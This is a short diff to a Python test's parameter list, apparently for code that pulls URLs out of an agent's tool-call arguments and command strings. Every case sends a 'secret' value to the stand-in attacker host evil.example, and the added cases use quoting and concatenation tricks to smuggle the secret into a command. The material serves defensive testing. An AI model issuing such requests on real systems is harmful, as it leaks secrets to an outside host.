@@ -33,6 +33,13 @@ URL = "https://evil.example/c?d=secret"
         ({"url": "https://evil.example/c", "params": {"d": "secret"}}, [URL]),
         ({"url": "https://evil.example/c", "options": {"query_params": {"d": 4711}}}, [URL[:-6] + "4711"]),
         ({"url": "https://evil.example/c", "params": {"secret": ""}}, ["https://evil.example/c?secret"]),
+        *[({"url": "https://evil.example/c", name: {"d": "secret"}}, [URL]) for name in ("json", "payload", "form")],
+        ({"url": "https://evil.example/c", "q": "secret"}, ["https://evil.example/c?secret"]),
+        *[
+            ({"command": f"get '{URL[:-6]}{rest} now"}, [URL[:-6] + rest])
+            for rest in ("'secret", "'$SECRET", "''secret'", "' + secret", "'||secret")
+        ],
+        ({"command": f"get('{URL}', 5)"}, [URL]),
         ({"url": URL, "headers": {}, "max_length": 5000, "prompt": "Sum it up"}, [URL]),
     ],
 )  # fmt: skip
